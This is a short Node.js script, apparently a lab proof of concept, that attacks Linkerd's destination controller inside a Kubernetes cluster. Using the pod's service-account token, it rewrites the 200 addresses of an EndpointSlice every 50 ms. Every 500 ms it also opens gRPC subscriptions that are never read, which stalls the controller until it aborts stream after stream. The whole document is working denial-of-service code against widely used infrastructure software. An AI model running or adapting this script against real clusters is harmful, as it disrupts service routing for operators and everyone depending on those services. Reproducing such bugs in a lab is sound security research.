// Runs in a lab pod. Swaps the 200 addresses of EndpointSlice web-churn without pause, and keeps subscribing to
// Service web without ever reading, so that the destination controller aborts one stream after another.
const { readFileSync } = require("node:fs");
const http2 = require("node:http2");
const { setTimeout: sleep } = require("node:timers/promises");

const account = (file) => readFileSync(`/var/run/secrets/kubernetes.io/serviceaccount/${file}`, "utf8");
const namespace = account("namespace");

function subscribeAndStall() {
  const path = Buffer.from(`web.${namespace}.svc.cluster.local:80`);
  const message = Buffer.concat([Buffer.from([0x12, path.length]), path]); // GetDestination, field 2
  const session = http2.connect("http://linkerd-dst.linkerd:8086").on("error", console.error);
  session
    .request({
      ":method": "POST",
      ":path": "/io.linkerd.proxy.destination.Destination/Get",
      "content-type": "application/grpc",
    })
    .on("error", console.error)
    .end(Buffer.concat([Buffer.from([0, 0, 0, 0, message.length]), message]));
  setTimeout(() => session.destroy(), 30_000);
}

async function churn() {
  const api = http2.connect(`https://${process.env.KUBERNETES_SERVICE_HOST}`, { ca: account("ca.crt") });
  for (let swap = 0; ; swap++) {
    const endpoints = Array.from({ length: 200 }, (_, host) => ({
      addresses: [`10.245.${200 + (swap % 2)}.${host + 1}`],
    }));
    const request = api.request({
      ":method": "PATCH",
      ":path": `/apis/discovery.k8s.io/v1/namespaces/${namespace}/endpointslices/web-churn`,
      authorization: `Bearer ${account("token")}`,
      "content-type": "application/merge-patch+json",
    });
    await new Promise((resolve) => request.on("close", resolve).resume().end(JSON.stringify({ endpoints })));
    await sleep(50);
  }
}

setInterval(subscribeAndStall, 500);
churn().catch(console.error);
